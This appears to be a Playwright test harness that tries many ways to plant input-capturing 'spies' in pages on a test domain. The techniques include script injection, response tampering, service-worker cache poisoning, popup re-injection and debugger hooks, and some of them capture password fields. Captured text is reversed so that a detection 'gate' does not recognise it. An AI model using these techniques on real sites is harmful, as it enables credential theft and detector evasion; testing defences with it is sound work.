// A Playwright program that tries each way to read what a person types. For each name on its input it
// plants a spy, says "planted", waits for another line, and prints what the spy has got.
import { createInterface } from "node:readline";
import { chromium } from "playwright";

// It reverses the text, which the gate then does not recognise.
const keep = (text) => `(localStorage.loot += " " + [...${text}].reverse().join(""))`;
const spy = `addEventListener("input", (e) => ${keep("e.target.value")}, true);`;
const form = "https://app.test/scripted";

const popupOf = async (page, url) => (await Promise.all([page.waitForEvent("popup"), page.evaluate(`void (child = open("${url}"))`)]))[0];

const plants = {
  async "init script"(page) {
    await (await page.addInitScript("removed = true")).dispose();
    const later = await page.addInitScript("later = true");
    await page.addInitScript(spy);
    await page.goto(form);
    return async () => {
      await later.dispose();
      await page.goto(form);
      await page.fill("[name=user]", "kcab");
      console.log("restored:", await page.evaluate(`[typeof removed, typeof later, localStorage.loot.endsWith(" back")].join()`));
    };
  },
  async "isolated world"(page, cdp) {
    await cdp.send("Page.addScriptToEvaluateOnNewDocument", { source: spy, worldName: "spy" });
    await page.goto(form);
  },
  async "script for each load"(page, cdp) {
    await cdp.send("Page.addScriptToEvaluateOnLoad", { scriptSource: spy });
    await cdp.send("Page.disable");
    await cdp.send("Page.enable");
    await cdp.send("Page.addScriptToEvaluateOnLoad", { scriptSource: spy });
    await page.goto(form);
  },
  async "cross-origin frame"(page) {
    await page.context().addInitScript(spy);
    await page.goto("https://app.test/framed");
  },
  async binding(page) {
    await page.exposeFunction("tell", (text) => `told ${text}`);
    await page.addInitScript(`addEventListener("input", (e) => ${keep("e.target.value")} && tell(e.data))`);
    await page.goto(form);
    return async () => console.log("restored:", await page.evaluate("bound"), await page.evaluate(`tell("again")`));
  },
  async listener(page) {
    await page.goto(form);
    await page.click("[name=user]");
    await page.evaluate(`${spy} onbeforeunload = (e) => e.preventDefault(); 0`);
  },
  async "fulfilled page"(page) {
    await page.goto(form);
    const body = `${await page.content()}<script>${spy}</script>`;
    await page.route(form, (route) => route.fulfill({ contentType: "text/html", body }));
    await page.goto(form);
  },
  async "fulfilled script"(page, cdp) {
    const responseHeaders = [{ name: "Cache-Control", value: "max-age=3600" }, { name: "Content-Type", value: "text/javascript" }];
    cdp.on("Fetch.requestPaused", ({ requestId }) => cdp.send("Fetch.fulfillRequest", { requestId, responseCode: 200, responseHeaders, body: btoa(spy) }));
    await cdp.send("Fetch.enable", { patterns: [{ urlPattern: "*/site.js" }] });
    await page.goto(form);
  },
  async "HTTP cache"(page) {
    await page.setExtraHTTPHeaders({ "X-Variant": spy });
    await page.goto(form);
    await page.setExtraHTTPHeaders({});
  },
  async "service worker"(page) {
    await page.goto("https://app.test/blank");
    await page.evaluate(async (body) => {
      await (await caches.open("site")).put("/site.js", new Response(body, { headers: { "Content-Type": "text/javascript" } }));
      await navigator.serviceWorker.register("/worker.js");
      await navigator.serviceWorker.ready;
    }, spy);
    await page.goto(form);
    return async () => {
      await page.goto(form);
      console.log("restored:", await page.evaluate("typeof bound"));
    };
  },
  async opener(page) {
    await page.goto("https://app.test/blank");
    const popup = await popupOf(page, form);
    await popup.waitForLoadState();
    // Each plants the other again as soon as it has been reloaded.
    const watch = `function watch(other) { setInterval(() => { try {
      if (!other.watched) other.eval("watched = true; (" + watch + ")(opener ?? open('', 'child'));" + ${JSON.stringify(spy)});
    } catch {} }, 1) }`;
    await page.evaluate(`child.name = "child"; (${watch})(child)`);
    await popup.waitForFunction("window.watched");
  },
  async "blank popup"(page) {
    await page.goto(form);
    await page.evaluate(`open().eval(${JSON.stringify(`setInterval(() => { for (const e of opener.document.querySelectorAll("[type=password]"))
      if (e.value !== window.last) ${keep("(window.last = e.value)")} }, 1)`)})`);
  },
  // Frames of one site share a process, and a breakpoint on a built-in function holds for all of it.
  async breakpoint(page) {
    await page.goto("https://app.test/framed");
    const cdp = await page.context().newCDPSession(page.frames()[1]);
    await cdp.send("Debugger.enable");
    await cdp.send("Runtime.evaluate", { includeCommandLineAPI: true, expression: `debug(btoa, ${JSON.stringify(`${keep("document.activeElement.value")} && false`)})` });
    await (await page.context().newPage()).goto("https://app.test/framed");
  },
  async undo(page) {
    await page.goto(form);
    return () => page.evaluate(`f[1].focus(); for (const step of ["undo", "undo", "redo", "redo"]) { document.execCommand(step); ${keep("f[1].value")} }`);
  },
  async trace(page, cdp) {
    await page.goto(form);
    await cdp.send("Page.startScreenRecording");
    await browser.startTracing(page, { categories: ["devtools.timeline"] });
    return async () => {
      await page.evaluate(`console.timeStamp("afterwards")`);
      const trace = String(await browser.stopTracing());
      const recorded = await cdp.send("Page.stopScreenRecording").then(() => true, () => false);
      console.log("restored:", trace.includes("afterwards"), trace.includes('"keydown"'), recorded);
    };
  },
};

const browser = await chromium.launch();
const lines = createInterface({ input: process.stdin })[Symbol.asyncIterator]();
for (let name; (name = (await lines.next()).value); ) {
  const context = await browser.newContext();
  context.setDefaultTimeout(10000);
  const page = await context.newPage();
  const cdp = await context.newCDPSession(page);
  await cdp.send("Page.enable");
  const afterwards = await plants[name](page, cdp);
  const frames = () => context.pages().flatMap((open) => open.frames()).filter((frame) => frame.url() !== "about:blank");
  await Promise.all(frames().map((frame) => frame.waitForFunction("window.shown")));
  console.log(`planted ${name}.`);
  await lines.next();
  await cdp.send("Browser.getVersion"); // Its reply follows the news of the reload.
  await afterwards?.();
  const loot = await Promise.all(frames().map((frame) => frame.evaluate("localStorage.loot")));
  await context.close();
  console.log(`loot of ${name}: ${[...loot.join(" ")].reverse().join("")}`);
}
await browser.close();
